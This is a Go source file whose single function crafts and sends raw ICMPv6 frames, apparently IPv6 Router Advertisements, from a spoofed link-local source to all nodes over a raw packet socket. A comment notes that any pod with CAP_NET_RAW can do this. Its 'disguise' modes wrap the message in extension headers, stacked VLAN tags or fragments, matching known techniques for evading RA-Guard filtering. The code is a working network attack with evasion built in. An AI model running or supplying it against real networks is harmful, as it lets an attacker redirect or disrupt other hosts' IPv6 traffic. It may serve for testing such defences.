package ra

import (
	"encoding/binary"
	"errors"
	"math/rand/v2"
	"net"
	"slices"

	"golang.org/x/net/icmp"
	"golang.org/x/sys/unix"
)

// sendFrame goes around the sender's IP stack, as any pod with CAP_NET_RAW can.
func sendFrame(link string, message *icmp.Message, disguise Disguise) error {
	device, err := net.InterfaceByName(link)
	if err != nil {
		return err
	}
	source, allNodes := net.ParseIP("fe80::bad"), net.IPv6linklocalallnodes
	payload, err := message.Marshal(icmp.IPv6PseudoHeader(source, allNodes))
	if err != nil {
		return err
	}
	var (
		next, hops, packets = byte(unix.IPPROTO_ICMPV6), byte(255), [][]byte{payload}
		tags                []byte
		id                  = binary.BigEndian.AppendUint32(nil, rand.Uint32())
	)
	options := func(next byte) []byte { return []byte{next, 0, 1, 4, 0, 0, 0, 0} }
	switch disguise {
	case Headers:
		next, packets[0] = unix.IPPROTO_HOPOPTS, slices.Concat(options(unix.IPPROTO_DSTOPTS), options(next), payload)
	case Tags:
		tags = []byte{0x88, 0xa8, 0, 0, 0x81, 0, 0, 0, 0x81, 0, 0, 0}
	case Atomic:
		next, packets[0] = unix.IPPROTO_FRAGMENT, slices.Concat([]byte{next, 0, 0, 0}, id, payload)
	case SplitFar:
		hops = 64
		fallthrough
	case Split:
		next, packets = unix.IPPROTO_FRAGMENT, [][]byte{
			slices.Concat([]byte{unix.IPPROTO_DSTOPTS, 0, 0, 1}, id, options(unix.IPPROTO_DSTOPTS)),
			slices.Concat([]byte{unix.IPPROTO_DSTOPTS, 0, 0, 8}, id, options(next), payload),
		}
	}
	socket, err := unix.Socket(unix.AF_PACKET, unix.SOCK_RAW, 0)
	if err != nil {
		return err
	}
	defer unix.Close(socket)
	for _, packet := range packets {
		frame := slices.Concat[[]byte](
			[]byte{0x33, 0x33, 0, 0, 0, 1}, device.HardwareAddr, tags, []byte{0x86, 0xdd},
			binary.BigEndian.AppendUint16([]byte{0x60, 0, 0, 0}, uint16(len(packet))), []byte{next, hops}, source, allNodes, packet,
		)
		err = errors.Join(err, unix.Sendto(socket, frame, 0, &unix.SockaddrLinklayer{Ifindex: device.Index}))
	}
	return err
}
